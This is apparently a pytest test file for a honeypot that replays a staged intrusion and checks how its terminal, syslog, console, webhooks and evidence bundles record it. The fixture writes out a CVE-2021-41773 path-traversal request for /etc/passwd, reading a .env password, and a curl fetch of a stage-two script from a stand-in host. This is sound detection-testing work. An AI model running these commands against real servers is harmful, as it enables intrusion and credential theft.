"""One intrusion, as an analyst sees it in the terminal, the console and every output."""

import hashlib
import ipaddress
import json
import re
import subprocess

import pytest

from harness.browser import Page
from harness.client import TLS13
from harness.host import wait_for
from harness.intruder import SHELL, Intruder
from harness.sinks import whole_lines
from harness.site import kipper
from harness.story import events, export, story
from harness.team import SERVER, fetch, sent_of

VISITOR, FORWARDED = "198.18.77.1", "198.18.77.200"
DROPPED = b"#!/bin/sh\necho dropped\n"
STEPS = [
    ("request", "/etc/passwd"),
    ("read", "/etc/passwd"),
    ("exec", "id"),
    ("read", "/.env"),
    ("write", "/tmp/tool.sh"),
    ("exec", "curl"),
    ("dns", "files.example"),
    ("connect", ":80"),
    ("sent", "GET /stage2.sh"),
    ("end", "the client closed"),
]


@pytest.fixture(scope="module")
def intrusion(team):
    site = team.site
    with Intruder(site, address=SERVER, source=VISITOR, tls=TLS13) as intruder:
        # An address in a header. In a proxy's header, it would keep the connection from moving.
        headers = [f"X-Visitor-Addr: {FORWARDED}", "X-Api-Key: stolen-key-1234"]
        passwd = intruder.connection.request(
            "GET /icons/.%2e/.%2e/.%2e/.%2e/etc/passwd", b"", headers
        )
        assert b"root:" in passwd.body
        assert "www-data" in intruder.run("id")
        team.password = re.search("DB_PASSWORD=(.*)", intruder.run(f"cat {site.dir}/.env"))[1]
        intruder.run(f"printf '{DROPPED.decode()}' >/tmp/tool.sh")
        forwarded = f"-H 'X-Forwarded-For: {FORWARDED}'"
        intruder.run(
            f"curl -s -u 'shop:{team.password}' {forwarded} http://files.example/stage2.sh"
        )
    return story(site, intruder.connection)


def assert_steps_in_order(lines):
    remaining = iter(lines)
    for kind, text in STEPS:
        assert any(re.search(rf"\b{kind} .*{re.escape(text)}", line) for line in remaining), (
            f"no {kind} {text} at its place in:\n" + "\n".join(lines)
        )


def tshark(capture, shown, *fields):
    options = ["-n", "-o", "tcp.check_checksum:TRUE", "-Y", shown, "-T", "fields"]
    command = ["tshark", "-r", "-", *options, *(f"-e{field}" for field in fields)]
    done = subprocess.run(command, input=capture, capture_output=True, check=True)
    return [line.split("\t") for line in done.stdout.decode().splitlines()]


def test_the_terminal_shows_every_step_in_order(team, intrusion):
    command = team.site.command
    assert (intrusion["severity"], intrusion["tls"]) == ("interaction", True)
    assert not {"lost_events", "lost_bytes", "missing"} & set(intrusion)
    assert_steps_in_order(command("incidents", "show", intrusion["id"]).stdout.splitlines())
    [ran] = [each["process"] for each in events(intrusion, "exec") if each["text"] == "id"]
    assert (ran["executable"], ran["parent_name"]) == ("/usr/bin/id", "sh")
    [written] = events(intrusion, "write")
    assert written["file"]["sha256"] == hashlib.sha256(DROPPED).hexdigest()

    replay = command("incidents", "replay", intrusion["id"], "--speed=0").stdout
    said = ["> X-Api-Key: stolen-key-1234", "< root:x:0", "> id\n", "< uid=", team.password]
    assert [replay.index(each) for each in said] == sorted(replay.index(each) for each in said)
    assert "/bin/sh; id; cat " in command("incidents", "list", "--severity=interaction").stdout


def test_syslog_shows_every_step_in_order(team, intrusion):
    # The second has a threshold that the first steps were under when they happened.
    for server in (team.secured, team.plain):
        assert_steps_in_order([each["message"] for each in sent_of(intrusion, server.events)])
    headers = [header for header, _ in team.secured.messages()]
    assert ["1", "warning", "web-1", "kipper", "exec"] in headers
    wait_for(lambda: b" info web-1 kipper heartbeat " in b"".join(team.plain.raw()), "a heartbeat")
    wait_for(lambda: b'"heartbeat"' in b"".join(team.webhook.raw("/json")), "one at the webhook")


def test_the_console_shows_every_step_in_order(team, intrusion):
    assert_steps_in_order(Page(f"{team.console}&incident={intrusion['id']}").items)
    overview = Page(team.console).text
    assert all(each in overview for each in ("web-1", "CVE-2021-41773", VISITOR, "apache decoys"))


def test_the_console_is_read_only_and_behind_its_token(team, intrusion):
    url, token = team.console.split("#token=")
    for path in ("status", "overview", "incidents", f"incidents/{intrusion['id']}"):
        statuses = [fetch(f"{url}api/{path}", each)[0] for each in (token, None, token[:-1])]
        assert statuses == [200, 401, 401]
    assert fetch(f"{url}api/incidents/{intrusion['id']}", token, "DELETE")[0] == 405
    assert fetch(f"{url}api/incidents?source=nowhere", token)[0] == 400
    assert fetch(f"{url}api/incidents/none", token)[0] == 404


def test_an_alert_stands_alone(team, intrusion):
    def posted():
        return [event for body in team.webhook.bodies("/json") for event in body["events"]]

    alert = sent_of(intrusion, posted)[-1]
    assert (alert["url"]["domain"], alert["source"]["ip"]) == ("localhost", VISITOR)
    assert (alert["vulnerability"]["id"], alert["observer"]["name"]) == ("CVE-2021-41773", "web-1")
    assert alert["kipper"]["outcome"] == "decoy"
    assert "id" in alert["kipper"]["commands"]
    parts = ("localhost", VISITOR, "CVE-2021-41773", "outcome decoy", "ran `id`")
    wait_for(
        lambda: any(
            all(p in body["text"] for p in parts) for body in team.webhook.bodies("/slack")
        ),
        "the message for Slack",
    )


def test_credentials_are_stored_and_never_sent(team, intrusion):
    sent_of(intrusion, team.secured.events)
    sent_of(intrusion, lambda: map(json.loads, whole_lines(team.file)))
    sent = b"".join([*team.secured.raw(), team.file.read_bytes(), *team.webhook.raw("/json")])
    assert b"X-Api-Key: ***" in sent
    for credential in (team.password, "stolen-key-1234"):
        assert credential in json.dumps(events(intrusion, "request", "exec"))
        assert credential.encode() not in sent


def test_the_bundle_holds_the_evidence(team, intrusion, tmp_path):
    files = export(team.site, intrusion)
    assert files["files/" + hashlib.sha256(DROPPED).hexdigest()] == DROPPED
    assert json.loads(files["incident.json"]) == intrusion
    assert hashlib.sha256(files["decoy.bin"]).hexdigest().encode() in files["SHA256SUMS"]
    shown = "http.request || http.response || dns.a"
    rows = tshark(files["capture.pcapng"], shown, "ip.src", "http.request.uri", "dns.qry.name")
    assert [uri for source, uri, _ in rows if source == VISITOR][:2] == [
        "/icons/.%2e/.%2e/.%2e/.%2e/etc/passwd",
        SHELL.split()[1],
    ]
    assert len(rows) == 2 * 6 + 1
    assert {"/stage2.sh", "files.example"} <= {cell for row in rows for cell in row}

    (tmp_path / "capture").write_bytes(files["capture.pcapng"])
    summary = json.loads(kipper("capture", "summary", "--json", tmp_path / "capture").stdout)
    visit, download = summary["flows"]
    [answer] = summary["dns_answers"]
    assert visit["client_bytes"] == len(files["client.bin"])
    assert (answer["name"], answer["value"] + ":80") == ("files.example.", download["server"])


@pytest.mark.parametrize("way", ["zero", "prefix"])
def test_an_anonymised_bundle_holds_no_address(team, intrusion, way):
    def found(files):
        reached = events(intrusion, "connect")[0]["destination"].split(":")[0]
        whole = b"".join(files.values())
        forms = [
            form
            for address in (VISITOR, SERVER, FORWARDED, reached)
            for form in (address.encode(), ipaddress.ip_address(address).packed)
        ]
        return [form in whole for form in forms].count(True)

    files = export(team.site, intrusion, "--anonymize", way)
    assert (found(export(team.site, intrusion)), found(files)) == (7, 0)
    shown = 'http.x_forwarded_for || http.request.line contains "X-Visitor-Addr" || tcp.checksum.status == 0 || tcp.analysis.lost_segment'
    [[source, lines, _], [_, _, again]] = tshark(
        files["capture.pcapng"], shown, "ip.src", "http.request.line", "http.x_forwarded_for"
    )
    forwarded = re.search(r"X-Visitor-Addr: ([\d.]+)", lines)[1]
    assert (source, again) == (json.loads(files["incident.json"])["source_ip"], forwarded)
    differing = int(ipaddress.ip_address(source)) ^ int(ipaddress.ip_address(forwarded))
    assert (source == "0.0.0.0", differing.bit_length()) == {
        "zero": (True, 0),
        "prefix": (False, 8),
    }[way]


@pytest.mark.parametrize(
    ("arguments", "cause"),
    [
        (["incidents", "list", "--since=yesterday"], "must be like 24h"),
        (["incidents", "list", "--severity=high"], "one of: probe, interaction, safety"),
        (["incidents", "watch", "--source=nowhere"], "not an IP address"),
        (["incidents", "replay", "none"], 'there is no incident "none"'),
        (["incidents", "hold", "none"], 'there is no incident "none"'),
        (["incidents", "export", "--patch=none"], "no incident matches"),
        (["incidents", "export", "--anonymize=some"], "one of: zero, prefix"),
        (["capture", "summary", __file__], "neither a pcap nor a pcapng"),
    ],
)
def test_bad_input_names_its_cause(team, arguments, cause):
    done = team.site.command(*arguments, check=False)
    assert done.returncode == 1
    assert cause in done.stderr
